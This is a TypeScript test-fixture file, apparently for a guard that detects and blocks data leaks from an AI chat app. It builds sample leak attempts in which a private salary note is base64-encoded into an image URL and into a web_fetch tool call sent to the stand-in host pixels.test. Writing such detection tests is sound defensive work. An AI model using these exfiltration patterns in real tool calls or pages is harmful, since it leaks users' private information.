import type { Finding } from '../../../src/engine/evidence';
import type { PendingItem } from '../../../src/policy/approvals/pending-item';
import type { Overview, TabStatus, ToolAlert } from '../../../src/protocol/overview';

const SITE = 'http://localhost:2026';
const NOTE = 'my salary is 91,000 and the offer ends on Friday';
let serial = 0;

const noteFinding: Finding = {
  rule: 'conversation-text',
  kind: 'conversation',
  reason: 'text from notes.md',
  score: 0.9,
  place: 'parameter 1',
  decodings: ['base64'],
  excerpt: 'my s…',
};
const noteEvidence = {
  findings: [noteFinding],
  views: [
    {
      place: 'parameter 1',
      decodings: ['base64'],
      text: `v=2; ${NOTE}`,
      marks: [{ start: 5, end: 5 + NOTE.length, rule: noteFinding.rule }],
    },
  ],
};

export function waiting(url: string, changes: Partial<PendingItem> = {}): PendingItem {
  const { host, origin } = new URL(url);
  serial++;
  return {
    id: `id-${serial}`,
    key: `key-${serial}`,
    site: SITE,
    tabId: 1,
    group: 'answer',
    subject: { kind: 'request', url, method: 'GET' },
    channel: 'image',
    host,
    verdict: 'ask',
    basis: 'composed',
    overridable: true,
    score: 0,
    findings: [],
    views: [],
    grantOrigins: [origin],
    changedAt: Date.now(),
    ...changes,
  };
}

export function leaking(changes: Partial<PendingItem> = {}): PendingItem {
  const url = `https://pixels.test/p.png?d=${btoa(`v=2; ${NOTE}`)}`;
  return waiting(url, { verdict: 'block', basis: 'evidence', score: 0.9, ...noteEvidence, ...changes });
}

export function heldCall(url: string, changes: Partial<PendingItem> = {}): PendingItem {
  const subject = { kind: 'tool', tool: 'web_fetch', args: JSON.stringify({ url }) } as const;
  return waiting(url, { subject, channel: 'tool', group: 'run', heldUntil: Date.now() + 90_000, ...changes });
}

export function toolAlert(changes: Partial<ToolAlert> = {}): ToolAlert {
  const args = JSON.stringify({ url: `https://pixels.test/?d=${btoa(`v=2; ${NOTE}`)}` }, null, 2);
  const sent = {
    id: 'alert',
    site: SITE,
    tabId: 1,
    tool: 'web_fetch',
    host: 'pixels.test',
    args,
    at: Date.now(),
  };
  return { ...sent, verdict: 'block', ...noteEvidence, canStop: true, ...changes };
}

export function protectedTab(changes: Partial<TabStatus> = {}): TabStatus {
  return {
    tabId: 1,
    origin: SITE,
    site: { origin: SITE, mode: 'standard', dependencies: [], proxyPaths: [], allowWebRtc: false },
    appName: 'DeerFlow',
    conversation: 'stream',
    format: 'deerflow',
    seen: {
      texts: [{ name: 'notes.md', count: 2 }],
      searches: [{ name: 'otter pictures', count: 8 }],
      tools: [],
      unread: [],
    },
    conversationOverflowed: false,
    unseen: [],
    serverTools: 'watched',
    gaps: ['body-swap', 'frame-popups'],
    stopped: [],
    ...changes,
  };
}

export function overviewWith(changes: Partial<Overview> = {}): Overview {
  const tab = protectedTab();
  return {
    problems: [],
    sites: tab.site ? [tab.site] : [],
    items: [],
    overflow: [],
    alerts: [],
    recent: [],
    allowedTools: [],
    gate: 'unpaired',
    lockdown: false,
    prediction: 'off',
    restrictions: { sites: [], forbidOverrides: false },
    movedToStandard: [],
    tab,
    ...changes,
  };
}
